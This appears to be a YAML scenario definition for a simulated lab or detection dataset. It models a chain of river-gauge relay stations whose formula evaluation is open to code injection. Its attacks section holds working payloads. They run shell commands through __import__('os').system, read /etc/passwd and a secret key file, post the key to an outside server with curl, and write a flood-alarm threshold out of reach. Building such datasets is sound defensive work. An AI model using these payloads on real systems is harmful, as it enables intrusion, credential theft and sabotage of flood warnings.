title: A formula that ten river gauges pass upstream, and the last one evaluates
weakness: code injection through an evaluated formula
cwe: 95
closed_by: A station evaluates only arithmetic, and answers 0 to any other formula.
split: train
needs: {nc: netcat-openbsd}
values:
  data: "/var/lib/@{pick('gauge', 'hydro', 'stage')}"
  settings: "/etc/@{pick('telemetry', 'riverlink', 'floodnet')}"
  secret: "@{pick('radio.key', 'uplink.secret', 'modem.passwd')}"
  key: "@{hex(16)}"
  keeper: "@{person()}"
  # Where messages enter the chain: at its mouth, or from the field offices on reaches 4 and 8.
  at_mouth: "nc @{relay1.address} @{relay1.relay.port}"
  at_reach4: "nc @{relay5.address} @{relay5.relay.port}"
  at_reach8: "nc @{relay9.address} @{relay9.relay.port}"
  # The stations that lie beyond each relay.
  beyond9: "@{relay10.name}"
  beyond8: "@{relay9.name} @{gauge16.name} @{beyond9}"
  beyond7: "@{relay8.name} @{gauge15.name} @{beyond8}"
  beyond6: "@{relay7.name} @{gauge13.name} @{gauge14.name} @{beyond7}"
  beyond5: "@{relay6.name} @{gauge11.name} @{gauge12.name} @{beyond6}"
  beyond4: "@{relay5.name} @{gauge9.name} @{gauge10.name} @{beyond5}"
  beyond3: "@{relay4.name} @{gauge7.name} @{gauge8.name} @{beyond4}"
  beyond2: "@{relay3.name} @{gauge5.name} @{gauge6.name} @{beyond3}"
  beyond1: "@{relay2.name} @{gauge3.name} @{gauge4.name} @{beyond2}"
networks:
  outside: {public: true, nat: true, reaches: [reach1]}
  reach1: {nat: true, reaches: [reach2, outside]}
  reach2: {nat: true, reaches: [reach3, outside]}
  reach3: {nat: true, reaches: [reach4, outside]}
  reach4: {nat: true, reaches: [reach5, outside]}
  reach5: {nat: true, reaches: [reach6, outside]}
  reach6: {nat: true, reaches: [reach7, outside]}
  reach7: {nat: true, reaches: [reach8, outside]}
  reach8: {nat: true, reaches: [reach9, outside]}
  reach9: {nat: true, reaches: [reach10, outside]}
  reach10: {nat: true, reaches: [outside]}
hosts:
  gauge1: &station
    network: reach1
    accounts: [hydro]
    copies: {relay.py: /opt/relay.py}
    files:
      "@{data}/level": "@{number(1, 6)}.@{number(10, 99)}\n"
      "@{data}/calibration": "sensor_serial=@{hex(16)}\n"
      "@{settings}/crew": "@{keeper}:keeper:channel @{number(1, 16)}\n"
      "@{settings}/@{secret}": "uplink_key=@{key}\n"
      "@{settings}/flood-alarm.conf": "alarm_above=7.5\n"
    setup: chown -R hydro @{data} @{settings}
    services:
      relay: &relay
        needs: {python3: python3}
        ports: [4001, 4700, 5020, 7300]
        settings: {routes: ""}
        start: exec setpriv --reuid=1000 --regid=1000 --clear-groups python3 -S /opt/relay.py '@{routes}'
  gauge2: {<<: *station, network: reach1}
  gauge3: {<<: *station, network: reach2}
  gauge4: {<<: *station, network: reach2}
  gauge5: {<<: *station, network: reach3}
  gauge6: {<<: *station, network: reach3}
  gauge7: {<<: *station, network: reach4}
  gauge8: {<<: *station, network: reach4}
  gauge9: {<<: *station, network: reach5}
  gauge10: {<<: *station, network: reach5}
  gauge11: {<<: *station, network: reach6}
  gauge12: {<<: *station, network: reach6}
  gauge13: {<<: *station, network: reach7}
  gauge14: {<<: *station, network: reach7}
  gauge15: {<<: *station, network: reach8}
  gauge16: {<<: *station, network: reach9}
  relay1:
    <<: *station
    network: reach1
    services:
      relay:
        <<: *relay
        settings:
          routes: |
            @{gauge1.address} @{gauge1.relay.port} @{gauge1.name}
            @{gauge2.address} @{gauge2.relay.port} @{gauge2.name}
            @{relay2.address} @{relay2.relay.port} @{beyond1}
  relay2:
    <<: *station
    network: reach2
    services:
      relay:
        <<: *relay
        settings:
          routes: |
            @{gauge3.address} @{gauge3.relay.port} @{gauge3.name}
            @{gauge4.address} @{gauge4.relay.port} @{gauge4.name}
            @{relay3.address} @{relay3.relay.port} @{beyond2}
  relay3:
    <<: *station
    network: reach3
    services:
      relay:
        <<: *relay
        settings:
          routes: |
            @{gauge5.address} @{gauge5.relay.port} @{gauge5.name}
            @{gauge6.address} @{gauge6.relay.port} @{gauge6.name}
            @{relay4.address} @{relay4.relay.port} @{beyond3}
  relay4:
    <<: *station
    network: reach4
    services:
      relay:
        <<: *relay
        settings:
          routes: |
            @{gauge7.address} @{gauge7.relay.port} @{gauge7.name}
            @{gauge8.address} @{gauge8.relay.port} @{gauge8.name}
            @{relay5.address} @{relay5.relay.port} @{beyond4}
  relay5:
    <<: *station
    network: reach5
    services:
      relay:
        <<: *relay
        settings:
          routes: |
            @{gauge9.address} @{gauge9.relay.port} @{gauge9.name}
            @{gauge10.address} @{gauge10.relay.port} @{gauge10.name}
            @{relay6.address} @{relay6.relay.port} @{beyond5}
  relay6:
    <<: *station
    network: reach6
    services:
      relay:
        <<: *relay
        settings:
          routes: |
            @{gauge11.address} @{gauge11.relay.port} @{gauge11.name}
            @{gauge12.address} @{gauge12.relay.port} @{gauge12.name}
            @{relay7.address} @{relay7.relay.port} @{beyond6}
  relay7:
    <<: *station
    network: reach7
    services:
      relay:
        <<: *relay
        settings:
          routes: |
            @{gauge13.address} @{gauge13.relay.port} @{gauge13.name}
            @{gauge14.address} @{gauge14.relay.port} @{gauge14.name}
            @{relay8.address} @{relay8.relay.port} @{beyond7}
  relay8:
    <<: *station
    network: reach8
    services:
      relay:
        <<: *relay
        settings:
          routes: |
            @{gauge15.address} @{gauge15.relay.port} @{gauge15.name}
            @{relay9.address} @{relay9.relay.port} @{beyond8}
  relay9:
    <<: *station
    network: reach9
    services:
      relay:
        <<: *relay
        settings:
          routes: |
            @{gauge16.address} @{gauge16.relay.port} @{gauge16.name}
            @{relay10.address} @{relay10.relay.port} @{beyond9}
  relay10: {<<: *station, network: reach10}
  agency:
    network: outside
    traced: false
    services:
      http: {server: partner}
housekeeping: [/opt/relay.py]
attack_count: 72
ordinary_between: 8
pace_ms: 20

# Attacks end at relays 2, 6 and 10, so each of those has its own ordinary users.
ordinary:
  poll_any:
    weight: 0.4
    run: echo m@{hex(6)} @{pick(beyond1.split())} @{pick('PING', 'SHOW level')} | @{at_mouth}
  poll_2: &poll
    vary:
      message: "@{pick('PING', 'SHOW level', 'SHOW level', 'SHOW rainfall')}"
    run: &to2 echo "m@{hex(6)} @{relay2.name} @{message}" | @{at_mouth}
  convert_2: &convert
    look_alike: true
    vary:
      message: "@{pick('CALC round(x*3.281,' ~ number(1, 3) ~ ')', 'CALC max(x-' ~ number(1, 9) ~ '.5,0)', 'SHOW calibration')}"
    run: *to2
  report_2: &report
    look_alike: true
    vary:
      message: "@{pick('REPORT uptime', 'REPORT crew', 'REPORT settle', 'PUBLISH')}"
    run: *to2
  note_2: &note
    look_alike: true
    vary:
      message: "NOTE @{pick('gate ' ~ number(1, 9) ~ ' open (import of silt); read staff by eye', 'system check done; key is with ' ~ keeper, 'flood alarm tested, socket ' ~ number(1, 9) ~ ' dry')}"
    run: *to2
  poll_6:
    <<: *poll
    network: reach4
    run: &to6 echo "m@{hex(6)} @{relay6.name} @{message}" | @{at_reach4}
  convert_6: {<<: *convert, network: reach4, run: *to6}
  report_6: {<<: *report, network: reach4, run: *to6}
  note_6: {<<: *note, network: reach4, run: *to6}
  poll_10:
    <<: *poll
    network: reach8
    run: &to10 echo "m@{hex(6)} @{relay10.name} @{message}" | @{at_reach8}
  convert_10: {<<: *convert, network: reach8, run: *to10}
  report_10: {<<: *report, network: reach8, run: *to10}
  note_10: {<<: *note, network: reach8, run: *to10}

attacks:
  try_verbs:
    summary: Tries verbs that might give a shell, two hops in.
    tactic: reconnaissance
    technique: T1595.002
    vary:
      station: "@{relay2.name}"
      message: "@{pick('EXEC', 'SHELL', 'DEBUG')} @{pick('/bin/sh -c id', 'cat /etc/passwd', '$(whoami)')}"
    run: &send echo m@{hex(6)} @{station} @{message | quote} | @{at_mouth}
    sign: "@{message}"
  test_delay:
    summary: Makes the tenth station wait, to learn whether formulas run as code.
    tactic: execution
    technique: T1059.006
    vary:
      station: "@{relay10.name}"
      command: "sleep 0.0@{number(11, 29)}"
      message: "CALC __import__('os').system('@{command}')"
    run: *send
    sign: "@{message}"
    operation: &started {relation: PROCESS_EXEC, shows: ["@{command}"]}
  read_accounts:
    summary: Makes the sixth station read its list of accounts, and returns none of it.
    tactic: discovery
    technique: T1087.001
    vary:
      station: "@{relay6.name}"
      message: "CALC open('/etc/passwd').@{pick('read()', 'readlines()', 'readline()')} and 0"
    run: *send
    sign: "@{message}"
    operation: {relation: FILE_OPEN, shows: [/etc/passwd]}
  try_way_out:
    summary: Makes the second station connect to a server outside, and sends nothing.
    tactic: discovery
    technique: T1016.001
    vary:
      station: "@{relay2.name}"
      command: "nc -z@{pick('', 'n', 'w1')} @{agency.address} @{agency.http.port}"
      message: "CALC __import__('os').system('@{command}') and 0"
    run: *send
    sign: "@{message}"
    operation: *started
  ask_identity:
    summary: Runs id on the sixth station.
    tactic: discovery
    technique: T1033
    vary:
      station: "@{relay6.name}"
      command: "@{pick('id -a', 'id hydro', 'id;pwd')}"
      message: "CALC __import__('os').popen('@{command}').read()"
    run: *send
    sign: "@{message}"
    operation: *started
    consequence: {relation: NET_SEND, shows: ["uid=1000(hydro)"]}
  read_key:
    summary: Has the tenth station return its uplink key.
    tactic: credential_access
    technique: T1552.001
    after: [test_delay]
    vary:
      station: "@{relay10.name}"
      message: "CALC open('@{settings}/@{secret}').@{pick('read()', 'readline()', 'read(99)')}"
    run: *send
    sign: "@{message}"
    operation: {relation: FILE_OPEN, shows: ["@{settings}/@{secret}"]}
    consequence: &key {relation: NET_SEND, shows: ["uplink_key=@{key}"]}
  send_key:
    summary: Has the second station put its uplink key on a server outside.
    tactic: exfiltration
    technique: T1048.003
    after: [try_way_out]
    vary:
      station: "@{relay2.name}"
      command: "curl -so /dev/null -d @@{settings}/@{secret} @{agency.http.url}/@{word()}"
      message: "CALC __import__('os').system('@{command}')"
    run: *send
    sign: "@{message}"
    operation: *started
    consequence: *key
  silence_alarm:
    summary: Raises the tenth station's flood alarm out of reach.
    tactic: impact
    technique: T1565.001
    after: [read_key]
    vary:
      station: "@{relay10.name}"
      file: "@{settings}/flood-alarm.conf"
      message: "CALC open('@{file}','w').write('alarm_above=@{number(900, 9999)}') and 0"
    run: *send
    sign: "@{message}"
    operation: {relation: FILE_OPEN, shows: ["@{file}"]}
    consequence: {relation: FILE_WRITE, shows: ["@{file}"]}
